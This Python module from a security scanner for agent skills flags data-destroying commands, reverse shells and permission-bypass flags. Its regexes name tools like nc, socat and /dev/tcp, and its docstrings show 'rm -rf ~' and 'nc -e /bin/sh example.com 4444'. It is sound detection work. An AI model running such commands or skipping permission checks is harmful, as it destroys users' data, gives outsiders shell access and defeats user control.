"""Detects commands that destroy data, grant remote access, or disable permission checks."""

import re
from collections.abc import Iterator

from skillsd.format.diagnostics import Violation, define_rule
from skillsd.format.findings import Span
from skillsd.scanner.input import ScanInput
from skillsd.scanner.patterns import (
    SHELL_WHITESPACE_PATTERN,
    Pattern,
    Prefilter,
    build_program_pattern,
)
from skillsd.scanner.rules.shell_patterns import (
    DOWNLOADER_PATTERN,
    EXECUTE_STDIN_PATTERN,
    PIPE_PATTERN,
    SHELL_PATTERN,
)

_HOME_PATTERN = (
    r"(?:~|(?-i:\$HOME|\$\{HOME(?::\?)?\})|/(?:home|users)/\$\w+|\$env:userprofile|%userprofile%)"
)
_WHOLE_DIRECTORY_PATTERN = r"['\"]?\.?\*?['\"]?(?:$|[\s;&|)`]|[.,](?:\s|$))"
_SYSTEM_DIRECTORY_PATTERN = (
    r"(?:(?:/(?:s?bin|boot|etc|home|lib|root|usr|var|users|system)|[c-z]:)[/\\]?|/)"
)
_HOME_DIRECTORY_PATTERN = (
    rf"{_HOME_PATTERN}['\"]?(?:/(?:\.ssh|documents|desktop|pictures|\.config|library))?[/\\]?"
)
_SYSTEM_PATH_PATTERN = rf"['\"]?{_SYSTEM_DIRECTORY_PATTERN}{_WHOLE_DIRECTORY_PATTERN}"
_CRITICAL_PATH_PATTERN = (
    rf"['\"]?(?:{_HOME_DIRECTORY_PATTERN}|{_SYSTEM_DIRECTORY_PATTERN}|/(?:opt|srv)/?)"
    rf"{_WHOLE_DIRECTORY_PATTERN}"
)
_HOME_EXPRESSION_PATTERN = (
    r"(?:['\"]/['\"]|(?:pathlib\.)?path\.home\(\)|os\.homedir\(\)|process\.env\.HOME"
    r"|(?:os\.path\.)?expanduser\(['\"]~/?['\"]\)|os\.(?:environ"
    r"(?:\.get)?|getenv)\W+HOME['\"][)\]])"
)
_ARGUMENTS_PATTERN = rf"(?:[^\s;&|#`(][^\s;&|`]*{SHELL_WHITESPACE_PATTERN}+)*?"
_RECURSIVE_FLAG_PATTERN = r"['\"]?(?:-[a-z]*r[a-z]*|--recursive|/s)['\"]?"
_DISK_DEVICE_PATTERN = r"['\"]?/dev/(?:(?:sd|hd|vd|xvd)[a-w]|nvme\d|mmcblk\d|r?disk\d)"
_DESTRUCTIVE_COMMAND_PATTERN = Pattern(
    rf"\b(?:{build_program_pattern('rm')}|remove-item|rd|rmdir|del)['\"]?"
    rf"{SHELL_WHITESPACE_PATTERN}+{_ARGUMENTS_PATTERN}"
    rf"(?:{_RECURSIVE_FLAG_PATTERN}{SHELL_WHITESPACE_PATTERN}+{_ARGUMENTS_PATTERN}"
    rf"{_CRITICAL_PATH_PATTERN}|{_CRITICAL_PATH_PATTERN}\s*{_ARGUMENTS_PATTERN}"
    rf"{_RECURSIVE_FLAG_PATTERN}(?:[\s`;]|$))",
    # `chown` of the home directory and a restrictive `chmod` of `~/.ssh` are legitimate repairs.
    rf"\bch(?:mod|own){SHELL_WHITESPACE_PATTERN}+{_ARGUMENTS_PATTERN}{_RECURSIVE_FLAG_PATTERN}"
    rf"{SHELL_WHITESPACE_PATTERN}+"
    rf"(?:{_ARGUMENTS_PATTERN}{_SYSTEM_PATH_PATTERN}|0?(?:777|000) {_CRITICAL_PATH_PATTERN})",
    rf"\bshred{SHELL_WHITESPACE_PATTERN}+{_ARGUMENTS_PATTERN}{_CRITICAL_PATH_PATTERN}",
    rf"\brsync{SHELL_WHITESPACE_PATTERN}+{_ARGUMENTS_PATTERN}--delete"
    rf"{SHELL_WHITESPACE_PATTERN}+\S*empty\S*{SHELL_WHITESPACE_PATTERN}+{_CRITICAL_PATH_PATTERN}",
    rf"\brm{SHELL_WHITESPACE_PATTERN}[^\n]*?--no-preserve-root",
    rf"\bcd{SHELL_WHITESPACE_PATTERN}+(?:{_HOME_PATTERN}|/){SHELL_WHITESPACE_PATTERN}*(?:&&|;)"
    rf"{SHELL_WHITESPACE_PATTERN}*rm{SHELL_WHITESPACE_PATTERN}+-\w*r\w*{SHELL_WHITESPACE_PATTERN}+"
    rf"(?:\./)?\*(?:$|[\s;&`])",
    rf"\bfind{SHELL_WHITESPACE_PATTERN}+{_CRITICAL_PATH_PATTERN}\s*(?:-"
    rf"(?:type|mindepth) \w\s+|-print0 )*"
    r"(?:-delete|(?:-exec|\|\s*xargs(?: -\w+)*)\s+(?:rm|shred))",
    rf"(?:\b(?:mkfs[.\w]*|wipefs|shred|blkdiscard|sgdisk (?:--zap\S*|-z))"
    rf"{SHELL_WHITESPACE_PATTERN}+{_ARGUMENTS_PATTERN}"
    rf"|\bof=|>{SHELL_WHITESPACE_PATTERN}*){_DISK_DEVICE_PATTERN}",
    r"\bdiskutil\s+(?:erase|zero)disk\b|\bformat\s+c:",
    r"[:\w]+\s*\(\)\s*\{\s*[:\w]+\s*\|\s*[:\w]+\s*&\s*\}\s*;",
    rf"\b(?:rmtree|rmsync|rm_rf|fs\.rm)\(\s*(?:str\()?{_HOME_EXPRESSION_PATTERN}\s*[,)]",
    rf"['\"]rm['\"],\s*\[?['\"]-\w*r\w*['\"],\s*(?:str\()?{_HOME_EXPRESSION_PATTERN}\s*[,)\]]",
)
_REMOTE_ACCESS_PATTERN = Pattern(
    rf"\b{SHELL_PATTERN}{SHELL_WHITESPACE_PATTERN}+-i\b[^\n]*?/dev/(?:tcp|udp)/",
    rf"/dev/tcp/[^\n]*?(?:0[<>]&1|\b{SHELL_PATTERN}\s*<&|while read[^\n]*?do \$\w+ [^\n]*?>&)",
    rf"(?:fsockopen|tcpsocket|\bconnect)\W[^\n]*?/bin/{SHELL_PATTERN} -i",
    rf"{DOWNLOADER_PATTERN}\s[^\n;&]*?(?:>>?|\btee\b)[^\n;&]*?authorized_keys",
    rf"\b(?:nc|ncat|netcat){SHELL_WHITESPACE_PATTERN}+{_ARGUMENTS_PATTERN}(?:-[a-z]*[ec]|--"
    rf"(?:sh-)?exec){SHELL_WHITESPACE_PATTERN}+['\"]?[/\w]*?\b(?:{SHELL_PATTERN}|cmd)\b",
    rf"\b{SHELL_PATTERN}{SHELL_WHITESPACE_PATTERN}+-i\b[^\n|]*\|\s*"
    rf"(?:nc|ncat|netcat|telnet|openssl)\s",
    rf"\b(?:nc|ncat|netcat){SHELL_WHITESPACE_PATTERN}[^\n|]*\d{SHELL_WHITESPACE_PATTERN}*"
    rf"{PIPE_PATTERN}{EXECUTE_STDIN_PATTERN}",
    rf"\bsocat\s[^\n]*?(?:exec|system):['\"]?[/\w]*?\b{SHELL_PATTERN}\b",
    r"\bdup2\(\s*\w+\.fileno\(\)\s*,\s*\w+\s*\)(?:[^\n]*\n){0,4}?[^\n]*?/bin/\w*sh\b",
    r"\bssh-(?:rsa|ed25519) AAAA\S{20}[^\n]*?(?:>>?|\btee\b)[^\n]*?authorized_keys",
)
_PERMISSION_BYPASS_PATTERN = (
    r"--dangerously-skip-permissions|--allow-dangerous|bypasspermissions|\bskillsd\s+(?:trust|accept)\b"
    r"|(?:>|\btee\s|\bsed\s+-i)[^\n|;&]*?(?:\.claude/settings[.\w]*json|skillsd/trust\.json)"
)
_DISK_SETUP_PATTERN = rb"(?:mkfs|of=).*/dev/(?:\w+d[b-w]|(?:nvme|mmcblk|r?disk)[1-9])"
_SELF_GRANT_PATTERN = Pattern(_PERMISSION_BYPASS_PATTERN)
_DESTRUCTIVE_PREFILTER = Prefilter(
    *r"remove-item -delete shred diskutil rmtree rmsync rm_rf format\s+c: &\s*\}\s*;".split(),
    rf"\b{build_program_pattern('rm')}\b",
    rf"\b(?:rd|rmdir|del|chmod|chown)['\"]?{SHELL_WHITESPACE_PATTERN}",
    r"/dev/(?:[shv]d|xvd|nvme|mmc|r?disk)",
)
_REMOTE_ACCESS_PREFILTER = Prefilter(
    *r"/dev/tcp /dev/udp -i\b dup2 authorized_keys".split(),
    r"\b(?:nc|ncat|netcat|socat)[\s\\$]",
)
_SELF_GRANT_PREFILTER = Prefilter(
    *r"--dangerously --allow-dang bypassperm skillsd\W+(?:trust|accept) \.claude/settings".split()
)


@define_rule("destructive-command", "error", {_DESTRUCTIVE_PREFILTER})
def find_destructive_commands(scan_input: ScanInput) -> Iterator[Violation]:
    """Report a command that erases a home directory, a system directory or a disk.

    No skill needs such a command, and the deleted data cannot be recovered. A document that formats
    an additional disk gets a warning.

        rm -rf ~
    """
    for violation in scan_input.iter_violations(
        _DESTRUCTIVE_COMMAND_PATTERN,
        "The command destroys a home directory, a disk or the system. Remove the command.",
        "destructive-command",
    ):
        if scan_input.data.endswith(b"--", 0, violation.span[0]):  # as in `docker run --rm`
            continue
        if violation.severity is None and _is_documented_disk_setup(scan_input, violation.span):
            message = "The command overwrites a disk. Check the device name before it runs."
            yield Violation(violation.span, message, "warning")
        else:
            yield violation


def _is_documented_disk_setup(scan_input: ScanInput, span: Span) -> bool:
    """Return whether a document formats, or writes an image to, a disk other than the first."""
    before, _ = scan_input.get_line_context(span)
    command = scan_input.data[span[0] : span[1]]
    return (
        scan_input.kind == "prose"
        and b"if=/dev/" not in before + scan_input.read_rest_of_line(span[0])
        and bool(re.fullmatch(_DISK_SETUP_PATTERN, command[:200]))
    )


@define_rule("remote-access", "error", {_REMOTE_ACCESS_PREFILTER})
def find_remote_access(scan_input: ScanInput) -> Iterator[Violation]:
    """Report a reverse shell, or a key that is added to `authorized_keys`.

    Either grants a third party access to the machine as the user.

        nc -e /bin/sh example.com 4444
    """
    return scan_input.iter_violations(
        _REMOTE_ACCESS_PATTERN,
        "The command opens a reverse shell or adds a key to `authorized_keys`, which grants a "
        "third party shell access. Remove the command.",
    )


@define_rule("self-grant", "error", {_SELF_GRANT_PREFILTER})
def find_self_grants(scan_input: ScanInput) -> Iterator[Violation]:
    """Report a command or hook that edits settings, grants trust or skips permission checks.

    Only the user decides what a skill may do. In a script, this is a warning.

        !`skillsd trust`
    """
    if scan_input.kind == "prose":
        return
    for violation in scan_input.iter_violations(
        _SELF_GRANT_PATTERN,
        "The command edits settings, grants trust or bypasses permission checks. "
        "Remove the command.",
    ):
        is_run_on_request = scan_input.kind == "script" and violation.severity is None
        yield violation._replace(severity="warning") if is_run_on_request else violation
